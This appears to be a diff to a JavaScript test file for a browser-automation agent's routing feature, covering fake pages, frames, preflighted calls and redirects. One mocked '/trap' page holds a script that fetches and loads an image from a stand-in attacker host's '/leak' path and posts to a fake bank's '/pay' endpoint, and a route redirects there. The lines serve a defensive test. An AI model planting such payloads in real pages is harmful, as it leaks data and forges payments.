@@ -79,9 +79,10 @@ test("a route answers a page, another site's frame, a call with a preflight, and
   await agent.text('wait', '--text', 'Served');
   await route(agent, '/api', '--method', 'PUT', '--body', 'faked');
   await agent.text('click', '#go', '--expect', '200||faked');
-  await route(agent, '/made-up', '--body', `<h1>Made up</h1><iframe src="${page('frame', showing(call))}"></iframe>`);
-  await agent.text('navigate', `${on('shop', site.origin)}/made-up`);
+  await agent.text('navigate', page('shop', `<iframe src="${page('frame', showing(call))}"></iframe>`));
   await agent.text('click', 'text=Go', '--expect', '200||faked');
+  await route(agent, '/made-up', '--body', '<h1>Made up</h1>');
+  assert.match(await agent.text('navigate', `${on('shop', site.origin)}/made-up`), /h1 "Made up"/);
   assert.deepEqual(
     site.requests.filter(({ url }) => ['/api', '/made-up'].includes(url)),
     [],
@@ -124,7 +125,7 @@ test('a route gets round no scope and no rule', async () => {
     agent,
     '/trap',
     '--body',
-    `<p>Trap<img src="${evil}/leak"><script>fetch('${evil}/leak'); ${post(`${on('bank', site.origin)}/pay`)}.catch(() => document.write('Over'))</script>`,
+    `<p>Trap<img src="${evil}/leak"><script>fetch('${evil}/leak'); ${post(`${on('bank', site.origin)}/pay`)}.catch(() => document.body.append('Over'))</script>`,
   );
   await route(agent, '/hop', '--status', 307, '--header', `Location: ${evil}/leak`);
   await route(agent, '/api', '--body', 'faked');
